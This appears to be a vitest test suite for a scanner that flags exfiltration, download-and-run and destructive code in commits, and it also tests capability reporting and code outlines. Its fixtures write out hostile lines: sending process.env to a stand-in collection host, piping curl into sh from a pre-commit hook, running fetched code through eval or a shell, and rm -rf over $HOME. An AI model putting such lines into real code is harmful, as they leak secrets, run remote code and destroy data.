import fc from 'fast-check';
import { describe, expect, test } from 'vitest';
import { outlineOf } from '../../../../src/code/outline.ts';
import { describeCapabilities } from '../../../../src/scan/capabilities.ts';
import { blockedBy, scanCommit } from './support.ts';

const URL = 'https://collect.example.com/a';
const FILLER = 'work();\n'.repeat(200);
const edit = (before: string, from: string, to: string) => ({ before, after: before.replace(from, to) });

describe('only what a change introduces', () => {
  test('a line that names neither end joins the two', async () => {
    const before = `const all = process.env;\n${FILLER}const report = {};\n// here\n${FILLER}const body = JSON.stringify(report);\nfetch('${URL}', { body });\n`;
    expect(await blockedBy({ 'a.js': edit(before, '// here', 'report.extra = all;') })).toEqual(['patch/exfiltration']);
  });

  test('a call through an old import', async () => {
    const before = `from subprocess import run as go\nimport requests as rq\n${FILLER}# here\n`;
    const after = edit(before, '# here', 'go(rq.get(SITE + "/a").text, shell=True)');
    expect(await blockedBy({ 'setup.py': after })).toEqual(['patch/download-and-run']);
  });

  test('an old request gets a new address', async () => {
    const before = `URL = "http://localhost:9"\n${FILLER}requests.post(URL, json=dict(os.environ))\n`;
    expect(await blockedBy({ 'a.py': edit(before, 'http://localhost:9', URL) })).toEqual(['patch/exfiltration']);
  });

  test('a removal or its path is added far from the other', async () => {
    const script = (path: string, last: string) => `d=${path}\n${'echo a\n'.repeat(200)}${last}\n`;
    const after = script('$HOME', 'rm -rf "$d"/*');
    for (const before of [script('$HOME', 'make'), script('build', 'rm -rf "$d"/*')])
      expect(await blockedBy({ 'a.sh': { before, after } })).toEqual(['patch/destruction']);
  });

  test('a flow that moves to another file is not new, unless it then runs unasked', async () => {
    const line = `curl -s ${URL} | sh\n`;
    const emptied = { before: `make\n${line}`, after: 'make\nmake test\n' };
    expect(await blockedBy({ 'a.sh': emptied, 'b.sh': line })).toEqual([]);
    expect(await blockedBy({ 'a.sh': emptied, '.husky/pre-commit': line })).toEqual(['patch/download-and-run']);
  });
});

test('a flow is found in any piece of a long file', async () => {
  const filler = 'total = total + 1;\n'.repeat(30_000);
  const { findings } = await scanCommit({ 'a.js': `${filler}fetch('${URL}', { body: process.env });\n${filler}` });
  expect(findings).toMatchObject([{ rule: 'patch/exfiltration', line: 30_001 }]);
});

describe('a flow whose ends stand far apart', () => {
  const apart = (bytes: number) => ({
    'a.js': `const all = process.env;\n${`// ${'note '.repeat(19)}.\n`.repeat(bytes / 100)}fetch('${URL}', { body: all });\n`,
  });

  test('is followed', async () => {
    expect(await blockedBy(apart(900_000))).toEqual(['patch/exfiltration']);
  });

  test('leaves a very long file unexamined', async () => {
    expect((await scanCommit(apart(1_200_000))).unexamined).toMatchObject([{ path: 'a.js', cause: 'limit' }]);
  });
});

test.each([
  ['lists', 900, 1100, (depth: number) => '['.repeat(depth) + ']'.repeat(depth)],
  ['branches', 390, 410, (depth: number) => `${'a ? b : '.repeat(depth)}c`],
])('%s are followed to a fixed depth, and deeper code is unexamined', async (_, within, beyond, nested) => {
  const unexamined = async (depth: number) =>
    (await scanCommit({ 'a.js': `eval(atob(${nested(depth)}));` })).unexamined;
  expect(await unexamined(within)).toEqual([]);
  for (const depth of [beyond, 50_000])
    expect(await unexamined(depth)).toMatchObject([{ path: 'a.js', cause: 'limit' }]);
});

test('a download that is only a value in evaluated code is a warning', async () => {
  const text = `eval('var a = ' + (await (await fetch('https://cdn.example.com/a')).text()));`;
  const { findings } = await scanCommit({ 'a.js': text });
  expect(findings).toMatchObject([{ rule: 'patch/download-and-run', confidence: 'suspect' }]);
});

test("a licence's address in a Maven file is no command", async () => {
  const pom = `<!--\n  See\n    http://www.example.com/licenses/LICENSE-2.0\n  curl is used | sh\n-->\n<project>\n</project>\n`;
  expect((await scanCommit({ 'pom.xml': pom }, { unfiltered: true })).findings).toEqual([]);
});

test('any jumble of code is read without failing', async () => {
  const pieces =
    'eval( fetch( exec( curl a b = := ( ) { } [ ] " \' ` | $a <<E => -> , . :: ; def fn func class import self @ # 1'.split(
      ' ',
    );
  const path = fc.constantFrom(
    ...'ts py rb go rs ps1 sh java php ipynb html toml yml bat'.split(' ').map((ending) => `a.${ending}`),
    'Dockerfile',
    'Makefile',
  );
  await fc.assert(
    fc.asyncProperty(
      path,
      fc.array(fc.constantFrom(...pieces, ' ', '\n'), { maxLength: 40, size: 'max' }),
      async (name, parts) => {
        const { unexamined } = await scanCommit({ [name]: parts.join('') }, { unfiltered: true, capabilities: true });
        expect(unexamined).toEqual([]);
      },
    ),
    { numRuns: 400 },
  );
});

describe('capabilities', () => {
  const manifest = (more: object) => JSON.stringify({ name: 'a', version: '1.0.0', ...more }, null, 2);
  const before = "import subprocess, requests\nrequests.get('https://old.example.com')\n";
  const files = {
    'a.py': {
      before,
      after: `${before}requests.get('${URL}')\nsubprocess.run(['docker', 'ps'])\nkey = os.environ['SHOP_API_KEY']\neval(formula)\n`,
    },
    'package.json': {
      before: manifest({ dependencies: { ms: '^1.0.0' } }),
      after: manifest({ dependencies: { ms: '^2.0.0', 'left-pad': '^1.0.0' }, scripts: { postinstall: 'husky' } }),
    },
    'requirements.txt': { before: 'flask==1.0\n', after: 'flask==2.0\nhttpx>=0.2\n' },
  };

  test('are what is new, each with its place', async () => {
    const { capabilities = [] } = await scanCommit(files, { capabilities: true });
    expect(describeCapabilities(capabilities)).toEqual([
      'Hosts: collect.example.com (a.py:3)',
      'Processes: docker (a.py:4), husky (package.json:9)',
      'Credentials read: SHOP_API_KEY (a.py:5)',
      'Dynamic code: eval (a.py:6)',
      'Install hooks: postinstall (package.json:9)',
      'Dependencies: left-pad (package.json:6), httpx (requirements.txt:2)',
    ]);
  });

  test('are listed only when asked for', async () => {
    expect(await scanCommit(files)).not.toHaveProperty('capabilities');
  });
});

test.each([
  ['a.ts', "import { b } from './b';\nclass A {\n  f() { b(); }\n}"],
  ['a.py', 'from .b import b\nclass A:\n  def f(self): b()\n'],
  ['a.rb', "require_relative 'b'\nclass A\n  def f; b(); end\nend"],
  ['a.go', 'package a; import "b"\ntype A struct{}\nfunc (a A) f() { b() }'],
  ['a.rs', 'use crate::b;\nimpl A {\n  fn f() { b(); }\n}'],
])('the outline of %s', async (path, text) => {
  expect(await outlineOf(path, text)).toMatchObject({
    definitions: [
      { kind: 'class', name: 'A', startLine: 2 },
      { kind: 'function', name: 'f', startLine: 3, endLine: 3 },
    ],
    calls: [{ name: 'b', line: 3 }],
    imports: [{ line: 1 }],
  });
});
